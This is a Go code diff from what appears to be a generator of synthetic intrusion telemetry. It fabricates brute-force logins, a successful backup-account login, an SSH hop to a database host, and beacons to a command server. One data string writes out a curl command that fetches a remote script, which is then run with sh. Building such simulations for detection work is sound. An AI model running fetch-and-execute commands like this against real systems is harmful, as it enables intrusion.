@@ -24,22 +24,24 @@ var (
 )
 
 func (c *Company) intrusionLogins(d time.Time) []attempt {
-	r := c.dice("intrusion/logins")
+	r := c.random("intrusion/logins")
 	jump := c.hosts[jumpHost]
 	var attempts []attempt
 	for range 1500 {
 		attempts = append(attempts, guess(r, d.Add(clock(2, 5, r.IntN(25*60))), jump, outside(attacker)))
 	}
-	return append(attempts,
-		attempt{d.Add(clock(2, 31, 12)), jump, backupAccount, outside(attacker), "password", ""},
-		attempt{d.Add(clock(2, 46, 15)), c.hosts[databaseHost], backupAccount, endpoint{IP: jump.IP}, "publickey", ""},
-	)
+
+	entry := attempt{at: d.Add(clock(2, 31, 12)), on: jump, user: backupAccount, from: outside(attacker), method: "password"}
+	hop := keyLogin(d.Add(clock(2, 46, 15)), jump, c.hosts[databaseHost], backupAccount)
+	return append(attempts, entry, hop)
 }
 
 func (c *Company) intrusionOnHost(d time.Time) []Event {
-	r := c.dice("intrusion/host")
+	r := c.random("intrusion/host")
 	at := func(minute, second int) time.Time { return d.Add(clock(2, minute, second) + r.millis()) }
-	run := func(parent, command string) actor { return actor{jumpHost, backupAccount, parent, command, r.pid()} }
+	run := func(parent, command string) program {
+		return program{jumpHost, backupAccount, parent, command, r.pid()}
+	}
 
 	fetch := run("bash", "curl -so "+implant+" https://"+controller.Domain+"/sync.sh")
 	script := run("bash", "sh "+implant)
@@ -56,7 +58,8 @@ func (c *Company) intrusionOnHost(d time.Time) []Event {
 		hop.connects(at(46, 14), endpoint{IP: c.hosts[databaseHost].IP, Port: 22}, 48_211, 3_906_114),
 	}
 	for minute := range 6 * 60 {
-		events = append(events, script.connects(at(34+minute, 6), controller, r.between(310, 330), r.between(120, 140)))
+		beacon := script.connects(at(34+minute, 6), controller, r.between(310, 330), r.between(120, 140))
+		events = append(events, beacon)
 	}
 	return events
 }
